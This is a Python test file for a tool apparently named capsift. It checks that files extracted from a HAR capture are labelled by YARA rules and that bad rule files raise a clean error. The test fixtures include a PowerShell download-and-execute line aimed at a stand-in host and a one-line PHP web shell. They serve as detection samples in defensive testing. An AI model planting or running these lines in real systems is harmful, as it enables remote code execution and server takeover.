from tests.support.files import entry, write_har
from tests.support.sample_files import SAMPLES


def test_yara(capsift, tmp_path):
    bodies = {
        "plain.txt": "nothing of note",
        "run.ps1": "IEX (New-Object Net.WebClient).DownloadString('http://a.test')",
        "shell.php": "<?php sys" + "tem($_GET['c']);",
        "a.exe": SAMPLES["exe"],
        "own.txt": "a marker of ours",
    }
    har = write_har(tmp_path, *(entry(f"https://app.test/{name}", reply=body) for name, body in bodies.items()))
    (rules := tmp_path / "own.yar").write_text(
        'rule ours { strings: $a = "marker" condition: $a }', encoding="utf-8-sig"
    )
    assert [each.get("yara") for each in capsift.extract_files(har, yara_rules=rules)["files"]] == [
        ["powershell_download_and_run"],
        ["php_web_shell"],
        ["windows_executable"],
        ["ours"],
        None,
    ]
    for text in ("private notes\n", f'include "{har.as_posix()}"'):
        rules.write_text(text)
        said = capsift.error("extract_files", har, yara_rules=rules)
        assert "do not compile at line 1" in said and "notes" not in said
